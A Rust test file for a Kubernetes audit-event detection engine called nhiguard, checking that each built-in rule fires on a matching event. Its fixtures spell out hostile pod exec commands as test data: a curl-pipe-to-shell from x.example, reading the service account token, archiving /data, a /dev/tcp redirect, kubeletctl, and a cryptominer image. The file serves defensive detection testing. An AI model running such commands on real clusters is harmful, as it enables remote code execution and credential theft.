//! Each built-in rule matches what it describes, when that is new.

use nhiguard_engine::rules::{Rule, Rules};
use nhiguard_engine::{Event, Gate, Policy, Signals};

use crate::world::{World, doing, from, owner};

const CONFIG: &str = "{allowedNodes: ['node-*'], indicators: {addresses: [203.0.113.0/24]}}";

fn cases() -> Vec<(&'static str, Event<'static>)> {
    let plain = |what| doing(what, owner());
    let with = |what, signals| Event { signals, ..plain(what) };
    let exec = |uri| Event { uri, ..plain("get pods/exec bank db-0") };
    vec![
        ("anonymous-grant", with("create clusterrolebindings", Signals::ANONYMOUS_SUBJECT)),
        ("listed-address", from("203.0.113.9", owner())),
        ("public-address", Event { agent: "curl", ..from("198.51.100.1", owner()) }),
        ("unexpected-user", with("list pods", Signals::ADMIN)),
        ("new-client", Event { agent: "curl", ..owner() }),
        ("untrusted-node", Event { name: "laptop", ..plain("create nodes") }),
        ("impersonation", Event { impersonated: "admin", ..owner() }),
        ("permission-check", plain("create selfsubjectrulesreviews")),
        ("denied-request", Event { code: 403, ..plain("list nodes") }),
        ("resource-sweep", plain("list jobs shop")),
        ("attack-tool", exec("?command=./kubeletctl")),
        ("secrets-listed-widely", plain("list secrets kube-system")),
        ("secrets-listed", plain("list secrets shop")),
        ("secrets-read-elsewhere", plain("get secrets bank key")),
        ("many-secrets", plain("get secrets shop e")),
        ("odd-secret-read", Event { code: 403, ..plain("get secrets bank key") }),
        ("token-request", plain("create serviceaccounts/token bank admin")),
        ("long-lived-token", with("create secrets shop t", Signals::TOKEN_SECRET)),
        ("certificate-request", plain("create certificatesigningrequests")),
        ("certificate-approval", plain("update certificatesigningrequests/approval")),
        ("exec-reads-credentials", exec("?command=cat&command=%2Fvar%2Frun%2Fsecrets%2Ftoken")),
        ("credentials-in-configmap", with("create configmaps shop c", Signals::CREDENTIAL_DATA)),
        ("exec", exec("?command=ls")),
        ("reverse-shell", exec("?command=sh&command=-c&command=curl+-s+x.example+%7C+sh")),
        ("ephemeral-container", plain("patch pods/ephemeralcontainers bank db-0")),
        ("port-forward", plain("get pods/portforward bank db-0")),
        ("file-copy", exec("?command=tar&command=cf&command=-&command=%2Fdata")),
        ("node-proxy", Event { uri: "/api/v1/nodes/node-1/proxy/run/shop/db", ..plain("get nodes/proxy") }),
        ("listed-image", Event { images: "example.com/xmrig:6", ..plain("create pods shop p") }),
        ("privileged-pod", with("create pods shop p", Signals::PRIVILEGED)),
        ("host-namespace", with("create pods shop p", Signals::HOST_NAMESPACE)),
        ("host-path", with("create pods shop p", Signals::HOST_PATH)),
        ("strong-binding", with("create rolebindings shop b", Signals::STRONG_ROLE)),
        ("risky-role", with("create roles shop r", Signals::RISKY_RULE)),
        ("system-role-changed", plain("patch configmaps kube-system aws-auth")),
        ("rbac-edit", plain("delete roles shop r")),
        ("controller-account-pod", with("create pods kube-system p", Signals::CONTROLLER_ACCOUNT)),
        ("system-workload", plain("create deployments kube-system d")),
        ("scheduled-workload", plain("create cronjobs shop c")),
        ("admission-changed", plain("delete validatingwebhookconfigurations")),
        ("exposure", with("create services shop s", Signals::EXPOSED)),
        ("events-deleted", plain("deletecollection events shop")),
        ("coredns-changed", plain("update configmaps kube-system coredns")),
        ("destruction", plain("delete statefulsets bank db")),
        ("guard-tampering", Event { group: "nhiguard.io", ..plain("delete nhiprofiles shop cart") }),
        ("anonymous-request", Event { user: "system:anonymous", ..plain("list pods") }),
    ]
}

#[test]
fn each_rule_has_a_case_that_it_matches() {
    let cases = cases();
    assert!(Rule::built_in().iter().all(|rule| !rule.attack.is_empty() && cases.iter().any(|(id, _)| *id == rule.id)));
    for (id, event) in cases {
        // With the others off, and thresholds so strict that any evidence is a finding.
        let others: Vec<_> =
            Rule::built_in().iter().map(|rule| rule.id.as_str()).filter(|&other| other != id).collect();
        let config = CONFIG.replacen(
            '{',
            &format!(
                "{{disabledRules: {others:?}, defaults: [{{spec: {{thresholds: {{allow: 0.99, block: 0.001}}}}}}], "
            ),
            1,
        );
        let usual =
            if event.user == "system:anonymous" { Event { resource: "", uri: "/healthz", ..event } } else { owner() };
        let mut world = World::with_habit(&config, usual);
        if matches!(id, "resource-sweep" | "many-secrets") {
            world.each(
                usual,
                &[
                    "get secrets shop a",
                    "get secrets shop b",
                    "get secrets shop c",
                    "get secrets shop d",
                    "list pods",
                    "list nodes",
                    "list services",
                ],
            );
        }
        world.repeat(2, &[event]);
        let title = &Rule::built_in().iter().find(|rule| rule.id == id).unwrap().title;
        let suspects = world.engine.view(event.user, world.now).suspects;
        assert!(
            suspects.iter().any(|suspect| suspect.shares.contains_key(&nhiguard_engine::Layer::Rules)),
            "{id}: {title}: {suspects:#?}"
        );
    }
}

#[test]
fn what_only_resembles_a_step_is_none() {
    let (rules, policy) = (Rules::new(&[], &[]), Policy::default());
    let profile = |what, signals| Event { group: "nhiguard.io", signals, ..doing(what, owner()) };
    let exec = |uri| Event { uri, ..doing("get pods/exec bank db-0", owner()) };
    for (event, expected) in [
        (Event { uri: "/api/v1/nodes/node-1/proxy/metrics/cadvisor", ..doing("get nodes/proxy", owner()) }, &[][..]),
        (
            Event { uri: "/api/v1/nodes/node-1/proxy/metrics/../run", ..doing("get nodes/proxy", owner()) },
            &["node-proxy"],
        ),
        (exec("?command=rsync&command=-e&command=ssh"), &["exec"]),
        (exec("?command=bash&command=-c&command=echo+%3E+/dev/tcp/db/5432+2%3E%261"), &["exec"]),
        (doing("get secrets shop own", owner()), &[]),
        (profile("patch nhiprofiles bank other", Signals::LOOSENS), &[]),
        (profile("patch nhiprofiles shop cart", Signals::BODY), &[]),
        (profile("patch nhiprofiles shop cart", Signals::LOOSENS), &["guard-tampering"]),
        (profile("patch nhiprofiles bank other", Signals::LIFTS_BLOCK), &["guard-tampering"]),
    ] {
        assert_eq!(Gate { policy: &policy, rules: &rules }.steps(&event), expected, "{event:?}");
    }
}
